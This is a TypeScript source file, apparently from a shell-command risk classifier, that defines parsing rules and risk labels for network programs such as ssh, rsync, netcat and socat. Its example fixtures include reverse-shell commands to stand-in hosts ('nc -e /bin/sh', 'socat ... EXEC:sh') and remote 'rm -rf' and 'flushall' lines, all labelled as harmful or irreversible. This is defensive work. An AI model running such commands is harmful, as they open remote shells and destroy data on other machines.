// Programs that log in to, copy to or probe other machines.
import type { Family } from "../calls/family.js";
import { readNetcat, readSocat } from "../readers/sockets.js";
import { readFtpCommands, readRemoteCopy, readSsh, readSshOptions } from "../readers/ssh.js";

const SSH_FLAGS = {
  "-i": "load",
  "-F": "read launcher network",
  "-J": "address network",
  "-o -l -c": "text",
  "-4 -6 -A -C -q -v": "",
};

export const network = (): Family => ({
  "ssh autossh mosh": {
    does: "download",
    operands: "text rest",
    flags: {
      ...SSH_FLAGS,
      "-p -B -b -e -m -O -Q": "text",
      "-L -R -D -W -w -S": "text network",
      "-E": "write",
      "-I": "text launcher",
      "-V": "local",
      "-N -T -t -f -n -x -X -Y": "",
    },
    reader: readSsh,
    strict: "ssh",
    examples: { "ssh -B eth0 web rm data.db": "command.irreversible", "ssh h 'grep -r sudo /etc'": "command.network" },
  },
  sshpass: {
    does: "unknown",
    operands: "command",
    flags: { "-p -d -P": "text", "-f": "load", "-e": "" },
    examples: { "sshpass -p x ssh h rm -rf /srv": "command.harm", "sshpass ls": "command.unknown" },
  },
  "pdsh clush pssh|parallel-ssh": {
    does: "network",
    operands: "remote",
    flags: { "-w -g -H -l -u -t": "text", "-h": "read" },
    examples: { "pssh -h hosts 'rm -rf /srv'": "command.irreversible", "pdsh -w web uptime": "command.network" },
  },
  tsh: {
    does: "network anyVerb",
    subcommands: { ssh: { operands: "text remote" } },
    otherwise: {},
    examples: { "tsh ssh web rm -rf /srv": "command.irreversible", "tsh ssh web uptime": "command.network" },
  },
  scp: {
    operands: "text",
    flags: { ...SSH_FLAGS, "-P -X": "text", "-b": "read network", "-S -D": "launch", "-r -p -O -B": "" },
    reader: (call) => {
      readSshOptions(call);
      return readRemoteCopy(call);
    },
    strict: true,
    examples: {
      "scp a.txt h:/var/lib/mysql/x": "command.irreversible",
      "scp h:/etc/nginx/nginx.conf .": "command.network",
    },
  },
  sftp: {
    does: "download writesHere",
    operands: "address write",
    flags: { ...SSH_FLAGS, "-P": "text network", "-S -D": "launch", "-b": "read" },
    reader: (call) => {
      readSshOptions(call);
      readFtpCommands(call);
    },
    strict: true,
    examples: { "sftp -b ../outside/x": "path.outside", "sftp a.txt": "command.network" },
  },
  "ftp lftp tftp": {
    does: "download",
    flags: { "-e|-c -u": "text" },
    reader: readFtpCommands,
    strict: true,
    examples: { "lftp -e 'rm a' example.com": "command.irreversible", "ftp example.com": "command.network" },
  },
  rsync: {
    does: "namesChanges",
    operands: "text",
    flags: {
      "-e|--rsh": "launch",
      "--rsync-path": "remote launcher",
      "--exclude --include -f|--filter --chmod --chown --usermap --groupmap --port --address --sockopts --bwlimit --timeout --contimeout --max-size --min-size --max-delete --max-alloc --suffix --info --debug --stderr --out-format --log-file-format --iconv --protocol --outbuf -B|--block-size -M|--remote-option -@|--modify-window --compress-level --compress-choice --checksum-choice --checksum-seed --skip-compress --stop-after --stop-at --copy-as":
        "text",
      "--exclude-from --include-from --link-dest --compare-dest --copy-dest --read-batch --early-input": "read",
      "--files-from": "read unclear",
      "--password-file": "load",
      "--log-file --backup-dir --partial-dir -T|--temp-dir --write-batch --only-write-batch": "write changesMore",
      "-n|--dry-run": "dryRun",
      "-b|--backup -R|--relative -K|--keep-dirlinks": "changesMore",
      "--delete|--del|--delete-before|--delete-during|--delete-delay|--delete-after|--delete-excluded|--delete-missing-args --remove-source-files|--remove-sent-files":
        "",
      "-a|--archive -v|--verbose -z|--compress -r|--recursive -h -u -c|--checksum -l -p -t -q -i -P --progress --partial --stats --delay-updates":
        "",
    },
    reader: readRemoteCopy,
    strict: true,
    examples: {
      "rsync -a --del build/ h:/srv/": "command.irreversible",
      "rsync -an --delete src/ build/": "command.everyday",
    },
  },
  "ssh-keygen": {
    does: "unknown",
    operands: "text",
    flags: {
      "-f -t -b -C -N -P -F -E": "text",
      "-R": "text system",
      "-l": "local",
      "-y -p -c": "",
    },
    // A fingerprint or a public key is all that -l and -y print.
    reader: (call) => {
      const isLocal = call.has("-l", "-y") && call.operands.length === 0 && !call.has("-p", "-c", "-R");
      for (const word of call.values("-f")) call.use(word, isLocal ? "load" : "write");
      return { isLocal };
    },
    strict: true,
    examples: { "ssh-keygen -R example.com": "command.system", "ssh-keygen -lf certs/a.pub": "command.local" },
  },
  "ssh-add": {
    does: "network",
    flags: { "-D -d": "system", "-l -L": "local" },
    strict: true,
    examples: { "ssh-add -D": "command.system", "ssh-add -l": "command.local" },
  },
  "ssh-copy-id": {
    does: "network irreversible",
    flags: { "-n": "dryRun" },
    strict: true,
    examples: { "ssh-copy-id web": "command.irreversible", "ssh-copy-id -n web": "command.network" },
  },
  "nc|netcat|ncat|nc.traditional|nc.openbsd": {
    does: "download",
    operands: "text",
    flags: {
      "-e|--exec -c|--sh-exec --lua-exec": "text harm",
      "-o|--output": "write",
      "-x|--proxy": "address network",
      "-w -p -s -i -q -G -X": "text",
      "-l|--listen -U -z -v -n -u -k -N -4 -6": "",
    },
    reader: readNetcat,
    strict: true,
    examples: { "nc -e /bin/sh example.invalid 1": "command.harm", "nc -zv localhost 5432": "command.network" },
  },
  telnet: {
    does: "download",
    operands: "text",
    reader: readNetcat,
    strict: true,
    examples: { "echo flushall | telnet db 6379": "command.irreversible", "telnet db 6379": "command.network" },
  },
  socat: {
    does: "download",
    operands: "text",
    reader: readSocat,
    strict: true,
    examples: { "socat TCP:example.com:1 EXEC:sh": "command.harm", "socat - TCP:example.com:1": "command.network" },
  },
  "ping ping6 traceroute mtr ssh-keyscan": {
    does: "network",
    operands: "address",
    flags: { "-c -i -W -t -s -m -p -T": "text" },
    strict: true,
    examples: { "ping -c 1 example.com": "command.network" },
  },
  "dig nslookup host whois nmap ngrok mail sendmail": {
    does: "network",
    strict: true,
    examples: { "dig +short example.com": "command.network" },
  },
  nsupdate: { does: "network irreversible", examples: { nsupdate: "command.irreversible" } },
});
